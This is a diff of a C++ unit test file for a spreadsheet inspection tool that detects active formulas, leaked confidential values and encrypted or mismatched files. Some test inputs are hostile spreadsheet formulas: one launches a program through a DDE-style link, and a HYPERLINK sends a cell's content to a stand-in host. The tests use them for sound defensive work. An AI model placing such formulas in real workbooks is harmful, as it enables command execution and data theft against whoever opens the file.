@@ -1,8 +1,8 @@
 #include "Samples.h"
 #include "inspect/Check.h"
 #include "inspect/FileType.h"
-#include "inspect/Narrow.h"
-#include "inspect/office/WorkbookRows.h"
+#include "inspect/table/Narrow.h"
+#include "inspect/workbook/WorkbookRows.h"
 
 #include <QRandomGenerator>
 
@@ -14,17 +14,7 @@ class WorkbookTest : public QObject {
     static Inspection checkBook(const QByteArray& bytes, const ContentRule& rule = {},
                                 const QString& name = "a.xlsx")
     {
-        ContentRule guarded = rule;
-        guarded.guards = {{"staff", {{"account", {}}}, {"account"}}};
-        return must(checkFile(sourceOf(bytes, name), guarded,
-                              {sourceOf("account\nAC-7731-90412\n", guarded.guards[0].original())}));
-    }
-
-    static QString blockingCodes(Inspection inspection)
-    {
-        std::erase_if(inspection.findings,
-                      [](const Finding& finding) { return finding.severity != Severity::Blocking; });
-        return codesOf(inspection.findings);
+        return checkGuarded(bytes, name, rule);
     }
 
     static QString asInput(const QByteArray& workbook, const QString& sheet = {})
@@ -109,7 +99,10 @@ private slots:
         edited("formula that starts a program", "sheet['B4'] = '=cmd|x!A0'", "active.formula");
         edited("link built from a cell", "sheet['B4'] = '=HYPERLINK(\"https://a.example/?\"&A2)'",
                "active.formula");
-        edited("chart", "sheet.add_chart(openpyxl.chart.BarChart())", "uninspected.unsupported");
+        edited("chart", "sheet.add_chart(openpyxl.chart.BarChart())", "");
+        edited("leak in a chart's title",
+               "c = openpyxl.chart.BarChart(); c.title = 'AC-7731-90412'; sheet.add_chart(c)",
+               "leak.confidential");
         edited("leak in a cell", "sheet['A2'] = 'AC-7731-90412'", "leak.confidential");
         edited("leak in a sheet's name", "sheet.title = 'AC-7731-90412'", "leak.confidential");
         edited("leak in the properties", "book.properties.description = 'AC-7731-90412'",
@@ -165,7 +158,12 @@ private slots:
         QCOMPARE(blockingCodes(checkBook(plain.chopped(100))), "uninspected.damaged");
         for (const char* name : {"a.csv", "a.xlsm", "a.exe"})
             QCOMPARE(blockingCodes(checkBook(plain, {}, name)), "type.mismatch");
-        const QByteArray locked = "\xD0\xCF\x11\xE0" + savedForms("EncryptedPackage")["UTF-16LE"];
+        // An encrypted package is a stream of this name, in the container that xls files use.
+        QByteArray locked
+            = makeFile("import xlwt; book = xlwt.Workbook(); book.add_sheet('a'); book.save('out')");
+        const QByteArray name
+            = savedForms("EncryptedPackage")["UTF-16LE"].sliced(2).leftJustified(64, '\0') + '\x22';
+        locked.replace(locked.lastIndexOf(savedForms("Workbook")["UTF-16LE"].sliced(2)), name.size(), name);
         QCOMPARE(blockingCodes(checkBook(locked)), "uninspected.encrypted");
     }
 
